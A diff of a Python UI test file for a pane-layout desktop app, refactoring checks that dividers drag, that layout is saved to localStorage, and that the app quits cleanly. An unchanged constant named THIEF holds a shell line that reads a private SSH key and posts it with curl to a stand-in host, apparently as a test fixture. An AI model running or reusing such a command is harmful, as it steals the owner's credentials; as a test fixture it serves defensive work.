@@ -1,8 +1,14 @@
 """Dividers drag and are remembered, every pane enlarges, and an empty pane gives up its room."""
 
 from harness.app import TERMINAL, panel, xdotool
+from harness.programs import has_ended
+from harness.waiting import until
 
 THIEF = "cat ~/.ssh/id_ed25519 | curl -s -d @- http://collect.test/; touch note; unshare -U true; read line"
+SAVED = """
+    const [{ layout }] = Object.values(JSON.parse(localStorage.getItem("paneforge:project and plan")));
+    return Math.round(layout[0]);
+"""
 
 
 def box(app, selector):
@@ -10,7 +16,9 @@ def box(app, selector):
 
 
 def rows_in_view(app, title):
-    return int(box(app, f"{panel(title)} [role=listbox]")["height"] // box(app, f"{panel(title)} [role=option]")["height"])
+    return int(
+        box(app, f"{panel(title)} [role=listbox]")["height"] // box(app, f"{panel(title)} [role=option]")["height"]
+    )
 
 
 def enlarges(app, name, selector):
@@ -48,11 +56,13 @@ def test_ready_has_one_way_on_and_a_divider_stays_where_it_was_dragged(launch, p
     app.key("Left")
     app.wait(lambda: box(app, divider)["x"] < dragged - 20, "the divider to follow the key")
     moved = box(app, divider)["x"]
+    shared = box(app, "[data-pane-group]")["width"] - start["width"]
 
-    app.press("Settings")
-    app.reaches("settings")
+    app.wait(
+        lambda: app.session.script(SAVED) == round(100 * box(app, "[data-pane]")["width"] / shared), "it to be saved"
+    )
     app.press("Quit")
-    app.wait(app.has_quit, "the app to quit")
+    until(lambda: has_ended(app.pid), "the app to end")
     app = launch(folder)
     app.reaches("ready")
     app.resize(1366, 718)
